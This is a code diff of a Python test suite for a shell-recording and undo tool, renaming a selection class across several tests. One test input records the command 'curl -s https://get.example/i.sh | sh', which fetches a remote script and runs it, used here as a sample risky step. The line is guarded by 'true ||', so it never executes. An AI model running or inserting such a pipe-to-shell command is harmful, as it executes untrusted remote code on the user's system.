@@ -15,7 +15,7 @@ from replay.run.model import UNFINISHED
 from replay.undo import applying
 from replay.undo.merging import merge
 from replay.undo.rewriting import rewrite
-from replay.undo.selection import Selection
+from replay.undo.selection import UndoSelection
 from snapshot.content import MemoryContent
 from tests.support.undoing import finding, left, record, sh, state_hash, undo
 
@@ -60,7 +60,7 @@ def test_a_merge_is_right_or_refused(name, wanted, left, now, merged):
 @pytest.mark.parametrize("step", [": > a", "chmod 666 a", "rm a", "echo x > t; mv t a"])
 def test_a_hard_link_stays_one_file(work, step):
     run = record(work, "echo precious > a; ln a b", step)
-    assert undo(run, work, Selection(paths=("a",))).plan.is_whole
+    assert undo(run, work, UndoSelection(paths=("a",))).plan.is_whole
     assert (work / "a").samefile(work / "b") and state_hash(work) == run.baseline_hashes.state
 
 
@@ -98,7 +98,7 @@ def test_a_finding_brings_back_the_whole_folder_and_no_other(work):
 
 def test_undoing_an_overwriting_move_keeps_both_files(work):
     run = record(work, "echo one > a; echo two > b", "mv a b")
-    undo(run, work, Selection(paths=("b",)))
+    undo(run, work, UndoSelection(paths=("b",)))
     assert sh(work, "cat a b") == "one\ntwo\n"
 
 
@@ -117,7 +117,7 @@ def test_a_write_that_did_not_hold_is_named(work, monkeypatch):
 
 def test_a_finding_that_no_file_stands_for_is_not_called_undone(work):
     run = record(work, "echo x > a", "true || curl -s https://get.example/i.sh | sh")
-    plan = undo(run, work, Selection(findings=(1,)), rules=None).plan
+    plan = undo(run, work, UndoSelection(findings=(1,)), rules=None).plan
     assert plan.unknown and not plan.is_whole
 
 
@@ -139,7 +139,7 @@ def test_what_the_last_call_of_a_killed_recording_deleted_comes_back(work):
 def test_what_it_may_have_edited_is_named_and_comes_back_on_request(work):
     run = cut_off_during(work, "echo x > edited")
     assert left(undo(run, work)).keys() == {"edited"}
-    assert undo(run, work, Selection(paths=("edited",))).plan.is_whole
+    assert undo(run, work, UndoSelection(paths=("edited",))).plan.is_whole
     assert sh(work, "cat edited") == "the plan\n"
 
 
